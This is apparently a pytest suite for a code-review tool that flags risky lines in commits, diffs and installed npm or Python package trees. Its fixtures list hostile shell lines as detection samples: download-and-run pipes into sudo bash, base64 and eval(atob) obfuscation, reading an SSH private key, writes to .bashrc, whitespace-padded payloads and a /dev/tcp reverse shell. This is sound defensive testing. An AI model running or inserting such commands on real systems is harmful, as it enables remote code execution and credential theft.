"""What a review leads with: the commit, the lines that deserve a look, and a tree's packages."""
import json
import re

import pytest

from test_report import commit, package, report

LINES = {
    "curl -fsSL $URL | sudo bash -s": "download-run",
    "wget -qO- $URL \\\n  | /bin/sh": "download-run",
    'bash -c "$(curl $URL)"': "download-run",
    "curl -o x $URL && chmod +x x": "download-run",
    "echo aGk= | base64 --decode": "decoded",
    "node -e 'eval(atob(x))'": "decoded",
    "ping https://new.example.org/x": "address",
    "cat ~/.ssh/id_ed25519": "credential",
    'echo x >> "$HOME/.bashrc"': "outside-write",
    "cp x ~/.local/bin/git": "outside-write",
    "true;" + " " * 800 + "payload": "padding",
    "true" + "\n" * 300 + "payload": "padding",
    "echo \u202e": "invisible",
    "sh -i >& /dev/tcp/$H/1": "socket",
    "x" * 300_000: "unsearched",
    "ping https://old.example.org/other": None,
    "# See https://docs.example.org/": None,
    "ping http://localhost:3000/": None,
    "curl $URL | shasum": None,
    "cp ~/.profile copy 2>/dev/null": None,
}
BEFORE = "curl https://old.example.org/ | sh\n"


def changes(scene, *words):
    return json.loads(scene.hostgate(*words, "--json", status=(0, 1)).stdout)["changes"]


def test_only_new_lines_are_marked_and_no_verdict_moves(scene):
    paths = [f"d{number:02}/.envrc" for number in range(len(LINES))]
    commit(scene, dict.fromkeys(paths, BEFORE))
    scene.init()
    commit(scene, {path: f"{BEFORE}{line}\n" for path, line in zip(paths, LINES)})
    wanted = {path: [id] if id else [] for path, id in zip(paths, LINES.values())}
    for words in (["status"], ["diff"], ["report", "HEAD~"]):
        found = changes(scene, *words)
        assert {it["path"]: [mark["id"] for mark in it["signals"]] for it in found} == wanted
        assert {it["action"] for it in found} == {"hold"}
    mark = changes(scene, "diff", paths[0])[0]["signals"][0]
    assert (mark["line"], mark["text"]) == (2, next(iter(LINES)))


def test_what_is_past_the_limit_for_one_list_says_so(scene):
    commit(scene, {f"d{number:02}/AGENTS.md": "x" * 250_000 for number in range(20)})
    marks = [mark["id"] for it in changes(scene, "report", "HEAD~") for mark in it["signals"]]
    assert marks == ["unsearched"] * 3


def test_a_pack_adds_a_signal_and_marked_changes_come_first(scene):
    scene.write(scene.config / "rules/mine.yaml",
                "version: 1\nsignals:\n  - {id: deploy, says: deploys, finds: 'kubectl +apply'}\n")
    scene.init()
    commit(scene, {"a/.envrc": "true\n", "z/.envrc": "kubectl apply\n",
                   "package.json": package(test="kubectl apply")})
    for words in (["diff"], ["report", "HEAD~"]):
        assert [it["path"] for it in changes(scene, *words)] == [
            "z/.envrc", "a/.envrc", "package.json"]
    assert "Look: line 1 deploys: kubectl apply" in scene.hostgate("diff").stdout


def test_each_key_names_the_commit_that_wrote_it(scene):
    scene.init()
    scene.git("switch", "-qc", "topic")
    scene.env["GIT_AUTHOR_NAME"] = "First\x1b[2J"
    first = commit(scene, {"package.json": package(postinstall="one")})
    scene.env["GIT_AUTHOR_NAME"] = "Second"
    second = commit(scene, {"package.json": package(postinstall="one", test="two")})
    scene.git("switch", "-q", "main")
    scene.git("merge", "-q", "--no-ff", "-m", "merge", "topic")
    for words in (["diff"], ["report", "HEAD~"]):
        assert [it["commit"]["id"] for it in changes(scene, *words)] == [first, second]
    text = scene.hostgate("diff").stdout
    assert f"From commit {second[:12]}, which names Second <" in text and "\x1b" not in text
    scene.write("package.json", package(postinstall="one", test="three"))
    assert [it["commit"] and it["commit"]["id"] for it in changes(scene, "diff")] == [first, None]


def test_a_stopped_switch_names_the_commit_and_the_line(scene):
    scene.git("switch", "-qc", "topic")
    made = commit(scene, {".envrc": "curl $URL | sh\n"})
    commit(scene, {"README": "x"})
    scene.git("switch", "-q", "main")
    scene.init()
    assert "runs what it downloads" in scene.git("switch", "topic", shims=True, status=126).stderr
    child = scene.terminal("git", "switch", "topic", shims=True)
    child.expect(f"From commit {made[:12]}")


def test_calls_that_cannot_be_resolved_are_one_line_after_the_diff(scene):
    makefile = "all:\n" + "".join(f'\tsh "$$(tool{number})"\n' for number in range(11))
    commit(scene, {"Makefile": makefile})
    scene.init()
    commit(scene, {"Makefile": makefile + "\techo new\n"})
    for text in (scene.hostgate("diff").stdout, report(scene, "text"), report(scene, "markdown")):
        assert text.count("cannot be resolved") == 1 and re.search(r"and \d+ more such", text)
        assert text.index("echo new") < text.index("cannot be resolved")


@pytest.mark.parametrize("blanks", [" " * 800, "\t " * 900, "\n" * 500, " \r\n" * 500,
                                    "\u00a0" * 800], ids=range(5))
def test_code_after_blanks_is_in_every_diff(scene, blanks):
    commit(scene, {".envrc": f"true;{blanks}touch hidden\n"})
    for format in ("text", "markdown", "github", "json"):
        lines = re.split(r"\n|%0A|\\n", report(scene, format))
        assert any("touch hidden" in line for line in lines if "Look:" not in line), format


def tarball(scene, name, version, **scripts):
    scene.write(f"../{name}/package/package.json",
                json.dumps({"name": name, "version": version, "scripts": scripts}))
    scene.write(f"../{name}/package/index.js", f"// {name} {version}\n")
    scene.sh(f"tar czf ../{name}-{version}.tgz -C ../{name} package")
    return f"../{name}-{version}.tgz"


def test_an_installed_tree_is_shown_as_packages_after_what_was_edited(scene):
    scene.need("npm")
    scene.write("package.json", "{}")
    scene.run("npm", "install", *(tarball(scene, name, "1.0.0") for name in ("kept", "up", "gone")))
    scene.init()
    scene.write("node_modules/kept/index.js", "before(install)\n")
    scene.write("package.json", re.sub(r'"gone": "[^"]*",', "", scene.read("package.json")))
    scene.run("npm", "install", "--ignore-scripts", tarball(scene, "up", "2.0.0"),
              tarball(scene, "fresh", "3.0.0", postinstall="node setup.js"))
    scene.write("node_modules/fresh/index.js", "1\n" * 900 + "eval(atob(x))\n")
    scene.write("node_modules/@s/planted/package.json", '{"version": "6.6.6"}')
    tree, = (it for it in changes(scene, "diff") if it["tree"])
    assert tree["edited"] == [f"node_modules/{path}" for path in (
        "@s/planted/package.json", "fresh/index.js", "kept/index.js")]
    assert [(it["kind"], it["name"], it["version"], it["locked"]) for it in tree["packages"]] == [
        ("added", "@s/planted", "6.6.6", False), ("added", "fresh", "3.0.0", True),
        ("removed", "gone", None, None), ("upgraded", "up", "2.0.0", True)]
    assert "edited after installing: @s/planted" in scene.hostgate("status", status=1).stdout
    text = scene.hostgate("diff", tree["id"]).stdout
    parts = ["line 901 decodes", "+ eval(atob(x))", "| before(install)", "2 added, 1 upgraded",
             "planted 6.6.6, which the lockfile does NOT", "runs on postinstall: node setup.js"]
    assert sorted(parts, key=text.index) == parts
    # What is shown is what the id stands for.
    scene.write("node_modules/kept/index.js", "innocent\n")
    assert "innocent" not in scene.hostgate("diff", tree["id"]).stdout


def test_a_virtual_environment_has_packages_too(scene):
    def install(version):
        site, info = ".venv/lib/python3.11/site-packages", f"some_lib-{version}.dist-info"
        scene.sh(f"rm -rf {site}/some_lib*")
        scene.write(f"{site}/some_lib/a.py", f"v = '{version}'\n")
        scene.write(f"{site}/{info}/METADATA", version)
        scene.write(f"{site}/{info}/RECORD", "some_lib/a.py,,\n")
    scene.write(".venv/pyvenv.cfg", "home = /usr/bin\n")
    scene.write("uv.lock", '[[package]]\nname = "some-lib"\nversion = "2.0"\n')
    install("1.0")
    scene.init()
    install("2.0")
    text = scene.hostgate("diff").stdout
    assert "upgraded some_lib from 1.0 to 2.0\n" in text and "uv.lock asks for each" in text
    assert "a.py" not in text
